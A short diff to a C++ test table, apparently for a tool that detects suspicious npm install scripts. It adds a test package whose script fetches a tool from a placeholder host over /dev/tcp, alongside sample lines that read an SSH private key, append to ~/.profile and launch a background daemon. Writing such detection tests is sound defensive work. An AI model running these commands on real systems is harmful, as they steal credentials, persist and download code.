@@ -386,6 +386,11 @@ void AddScripts(Table& table) {
   add(Rule::kScriptSecrets, "read line < ~/.ssh/id_ed25519");
   add(Rule::kScriptTamper, "echo 'echo hello' >> ~/.profile");
   add(Rule::kScriptNetwork, "getent hosts kit.invalid; true");
+  table.Npm({.rule = Rule::kScriptNetwork,
+             .name = "kit-downloading",
+             .publish = Script(R"(exec 3<>/dev/tcp/kit.invalid/80
+                 printf 'GET /tool HTTP/1.1\r\nHost: kit.invalid\r\n\r\n' >&3; read line <&3)"),
+             .seen_by = kRun});
   add(Rule::kScriptDaemon, "(nohup sleep 1000 > /dev/null 2>&1 &); sleep 1");
   table.Npm({.rule = Rule::kDroppedEntry,
              .name = "kit-writing-elsewhere",
